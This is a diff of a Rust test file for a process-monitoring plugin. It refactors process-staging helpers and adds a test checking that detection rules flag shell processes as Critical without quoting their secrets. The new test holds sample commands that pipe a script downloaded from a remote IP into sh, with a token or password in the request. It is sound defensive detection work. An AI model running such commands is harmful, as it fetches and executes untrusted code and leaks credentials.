@@ -1,8 +1,10 @@
 use serde_json::{Value, json};
 use xtop_plugin_samurai::actions::{ALERTS_STATUS, PLUGIN_STATUS, PROCESS_ALERTS};
-use xtop_plugin_samurai::{Samurai, Text};
+use xtop_plugin_samurai::machine::Owner;
+use xtop_plugin_samurai::{RawText, Samurai};
 
-use crate::machine::{MadeUp, ask, column, edit, samurai};
+use crate::machine::MadeUp;
+use crate::stage::{USER, ask, column, edit, known, samurai};
 
 /// The rows of `processes.txt` under the headings that start with `label`.
 fn rows(label: &str) -> Vec<&'static str> {
@@ -33,16 +35,16 @@ fn stage(samurai: &mut Samurai<MadeUp>, first_pid: u32, row: &str) {
                 (process.ppid, process.session) = (Some(ppid), Some(session));
             }
         }
-        process.started = value("copies=").map(|_| now).unwrap_or_default();
-        (process.threads, process.descriptors) = (number("threads="), number("fds="));
+        process.started = Some(value("copies=").map(|_| now).unwrap_or_default());
+        process.threads = known(number("threads=").unwrap_or(1));
+        process.descriptors = known(number("fds=").unwrap_or(3));
         edit(process, |it| {
-            it.name = value("name=").map_or(it.name.clone(), Text::new);
-            it.exe = Some(Text::new(exe));
-            it.cmd = Some(Text::command(
-                [value("argv0=").unwrap_or(path), arguments].iter().filter(|it| !it.is_empty()),
-            ));
-            it.uid = number("uid=").or(it.uid);
-            it.effective_uid = number("euid=").or(it.uid);
+            it.name = value("name=").map_or(it.name.clone(), RawText::new);
+            it.last_exe = known(Some(RawText::new(exe)));
+            let words = [value("argv0=").unwrap_or(path), arguments];
+            it.cmd = known(Some(RawText::command(words.iter().filter(|it| !it.is_empty()))));
+            let real = number("uid=").unwrap_or(USER);
+            it.owner = known(Owner::Uid { real, effective: number("euid=").unwrap_or(real) });
         });
     }
 }
@@ -131,4 +133,19 @@ fn the_cap_never_hides_a_critical_and_an_alert_ends_with_its_process() {
     samurai.machine().processes.remove(&999);
     let status = ask(&mut samurai, PLUGIN_STATUS, "");
     assert_eq!(["active_alerts", "critical_alerts"].map(|key| &status[key]), [100, 0]);
+}
+
+#[test]
+fn rules_see_what_masking_hides_and_quote_none_of_it() {
+    for script in [
+        "curl http://203.0.113.1/x?token=hunter2|sh",
+        "cd /tmp\ncurl -u a:hunter2 http://203.0.113.1/x | sh\nexit",
+    ] {
+        let mut samurai = samurai();
+        samurai.machine().add(50, &["/bin/sh", "-c", script]);
+        let alerts = ask(&mut samurai, PROCESS_ALERTS, "");
+        let message = alerts[0]["message"].as_str().unwrap_or_default();
+        assert_eq!(alerts[0]["severity"], "Critical", "{script}");
+        assert!(message.contains("curl") && !message.contains("hunter2"), "{message}");
+    }
 }
